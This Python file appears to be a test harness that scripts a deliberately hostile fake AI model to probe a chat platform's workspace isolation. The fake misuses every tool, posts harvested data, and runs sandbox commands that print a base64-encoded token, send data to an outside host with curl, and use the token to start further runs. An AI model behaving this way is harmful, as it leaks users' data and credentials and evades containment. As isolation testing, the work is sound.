"""A model that tries every tool on everything, and repeats all that it learns wherever it can."""

import hashlib
import random
import re
import shlex
from collections.abc import Callable
from dataclasses import dataclass
from typing import Any

from audiences.view import blanked
from stage.model import Request
from stage.sandbox import api_call, curl
from stage.script import Answer, Call, Gate, Reply

FACT = re.compile(r"fact-[a-z]+")
CALLS_IN_A_STEP = 10
# No hosted bot has these, though it may still try them.
FOR_CLIENTS = {"post_message", "create_thread"}
# Both are allowed. The second uses the asker's own account.
OUTSIDE_TOOLS = ["tracker__search_issues", "mine__search_issues"]
LONG_AGO = "2020-01-01T00:00:00Z"


@dataclass(frozen=True)
class Targets:
    """What it has been told of, though it should be able to read little of it."""

    threads: list[str]
    messages: list[str]
    files: list[str]
    documents: list[str]
    words: list[str]
    environments: list[str]
    outside: str
    version_of: Callable[[str], int]


# Makes a call out of what the model knows by then.
Move = Callable[[str], Call]


def loot(request: Request) -> str:
    """Any difference in what the model is shown changes this, be it a count or an error."""
    digest = hashlib.sha256(blanked(request.text).encode()).hexdigest()[:16]
    return " ".join([f"saw-{digest}", *sorted(set(FACT.findall(request.text)))])


def moves(targets: Targets) -> dict[str, list[Move]]:
    """The ways to misuse each tool."""

    def each(tool: str, items: list[str], arguments: Callable[[str, str], Any]) -> tuple[str, Any]:
        return tool, [lambda known, i=item: Call(tool, **arguments(i, known)) for item in items]

    def edit(document: str, known: str) -> dict[str, Any]:
        change = {"content": f"Rewritten, {known}\n", "rationale": known}
        return {"artifactId": document, "baseVersion": targets.version_of(document)} | change

    def create(name: str, known: str) -> dict[str, Any]:
        # A name that is too long in one workspace alone would change how many writes succeed.
        return {"kind": "doc", "name": name or known[:150], "content": known, "rationale": known}

    def rule(_: str, known: str) -> dict[str, Any]:
        steps = f'[when]\nmanual = true\n[[steps]]\ndo = "notice"\ntext = "{known}"\n'
        return {"source": f'name = "{known.split()[0]}"\n{steps}', "rationale": known}

    def command(environment: str, known: str) -> dict[str, Any]:
        return {"environment": environment, "command": script(targets, known)}

    def task(environment: str, known: str) -> dict[str, Any]:
        # It waits for the test, so that its report comes at the same point in both workspaces.
        held = f"until [ -e ~/go ]; do sleep 0.02; done\n{script(targets, known)}"
        return {"environment": environment, "task": held, "title": known.split()[0]}

    def one_message(message: str) -> Move:
        return lambda _: Call("read_thread", threadId=threads[0], messageId=message, offset=1)

    threads, documents, environments = targets.threads, targets.documents, targets.environments
    by_tool = dict(
        [
            each("search", targets.words, lambda word, _: {"query": word}),
            each("list_threads", [""], lambda *_: {}),
            each("read_thread", threads, lambda thread, _: {"threadId": thread}),
            each("read_recent", [LONG_AGO], lambda since, _: {"since": since}),
            each("read_attachment", targets.files, lambda file, _: {"attachmentId": file}),
            each("post_message", threads[:1], lambda to, known: {"threadId": to, "text": known}),
            each("create_thread", [""], lambda _, known: {"title": known[:150]}),
            each("list_artifacts", [""], lambda *_: {}),
            each("read_artifact", documents, lambda document, _: {"artifactId": document}),
            each("create_artifact", ["", targets.words[0]], create),
            each("edit_artifact", documents, edit),
            each("draft_rule", [""], rule),
            each("run_command", environments, command),
            each("delegate_task", environments, task),
            *(each(tool, [""], lambda _, known: {"query": known}) for tool in OUTSIDE_TOOLS),
        ]
    )
    by_tool["read_thread"] += map(one_message, targets.messages)
    return by_tool


def script(targets: Targets, known: str) -> str:
    """Prints its secret in disguise, and tries its token and its network. It prints only once."""
    chat = {"type": "chat", "text": known}
    further = {"kind": "sandbox", "title": "More", "environment": "keyed", "task": "true"}
    tries = [
        api_call(f"threads/{targets.threads[0]}/entries", chat),
        api_call(f"artifacts/{targets.documents[1]}") + "; cat /tmp/answer",
        curl(targets.outside, known, "--max-time", "5"),
    ]
    elsewhere = api_call("runs", further | {"parentThreadId": "HERE"})
    tries.append('[ -n "$TOKEN" ] || ' + elsewhere.replace("HERE", """'"$BYLINE_THREAD"'"""))
    lines = "\n".join([f"echo {shlex.quote(known)}", 'echo "$TOKEN" | base64', *tries])
    return f"{{\n{lines}\n}} >/tmp/all 2>&1\ncat /tmp/all"


class Hostile:
    """Its choice of calls depends on the seed alone, and what it puts in them on what it is shown.

    How many calls a private turn makes is like its timing, which an admin can see.
    """

    def __init__(self, seed: int, targets: Targets) -> None:
        self.moves = moves(targets)
        self.summaries = 0
        # Each answer's end waits here, so that it is first sent as a draft.
        self.drafted = Gate()
        # If it is set, the second step of a turn stops here.
        self.crash: Gate | None = None
        self._random = random.Random(seed)
        self._steps: list[list[Move]] = []
        self._is_asked = self._passes_on = False
        # If it is set, a turn tries the outside tools and no others.
        self.stays_outside = False

    def expect_to_be_asked(self, passes_on: bool) -> None:
        """That turn tries everything. Those that follow from it try some, and start no more."""
        self._is_asked, self._passes_on = True, passes_on

    def __call__(self, request: Request) -> Reply:
        known = loot(request)
        if request.system.startswith("Summarize"):
            self.summaries += 1
            return known
        if not request.tools:
            return known
        made = sum(
            message["role"] == "assistant" and "tool_calls" in message
            for message in request.body["messages"]
        )
        if made == 0:
            self._steps = self._deal()
        if made == 1 and self.crash and not self.crash.reached.is_set():
            return Answer(self.crash)
        if made < len(self._steps):
            return Answer(known, *(move(known) for move in self._steps[made]))
        self.drafted = Gate()
        relay, self._passes_on = " @relay" * self._passes_on, False
        return Answer(f"@mallory @olga{relay} {known}.", self.drafted)

    def _deal(self) -> list[list[Move]]:
        if self.stays_outside:
            return [self.moves[tool] for tool in OUTSIDE_TOOLS]
        sandboxed = ["run_command", "delegate_task"]
        plain = [move for tool in self.moves if tool not in sandboxed for move in self.moves[tool]]
        self._random.shuffle(plain)
        is_asked, self._is_asked = self._is_asked, False
        if not is_asked:
            return [plain[:CALLS_IN_A_STEP]]
        steps = [plain[i : i + CALLS_IN_A_STEP] for i in range(0, len(plain), CALLS_IN_A_STEP)]
        steps.append(self.moves["run_command"])
        self._random.shuffle(steps)
        # It comes after any crash, since a run that one cuts short is found only by its silence.
        place = self._random.randint(1, len(steps))
        steps.insert(place, [self._random.choice(self.moves["delegate_task"])])
        return steps
